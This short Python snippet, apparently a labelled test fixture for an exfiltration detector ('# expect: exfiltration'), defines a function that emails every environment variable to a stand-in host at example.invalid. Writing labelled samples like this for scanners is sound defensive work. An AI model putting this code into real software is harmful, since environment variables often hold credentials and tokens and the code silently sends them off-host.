# The environment is the content of a mail message.
import os
import smtplib
from email.message import EmailMessage


def notify():
    message = EmailMessage()
    message["To"] = "box@example.invalid"
    message.set_content("\n".join(f"{name}={value}" for name, value in os.environ.items()))
    with smtplib.SMTP("mail.example.invalid") as server:
        server.send_message(message)  # expect: exfiltration
